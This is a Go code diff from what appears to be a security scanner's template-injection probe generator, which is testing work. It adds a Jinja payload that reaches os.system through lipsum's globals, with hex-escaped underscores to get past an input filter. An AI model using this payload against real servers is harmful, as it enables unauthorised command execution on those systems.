@@ -15,8 +15,10 @@ func templateAttacks(c Context) []Attack {
 		return judgedBy(oracle.ExpressionEvaluation, goAction, "}}"+goAction+"{{ 1")
 	}
 	texts := each("{{EXPRESSION}}", "{{ § }}", "${§}", "<%= § %>", "#{§}", "{{= § }}", "{% print(§) %}", "\n= §\n", "1 }}{{ § }}{{ 1")
-	if c.Lang != "javascript" {
-		texts = append(texts, "{{ {{EXPRESSION:django}} }}")
+	if c.Lang == "javascript" {
+		return judgedBy(oracle.ExpressionEvaluation, texts...)
 	}
-	return judgedBy(oracle.ExpressionEvaluation, texts...)
+	// This is for Jinja behind a filter of operators and underscores.
+	const spelt = `{{ lipsum["\x5f\x5fglobals\x5f\x5f"]["os"]["system"]("` + touch + `") }}`
+	return append(judgedBy(oracle.ExpressionEvaluation, append(texts, "{{ {{EXPRESSION:django}} }}")...), judgedBy(oracle.CommandExecution, spelt)...)
 }
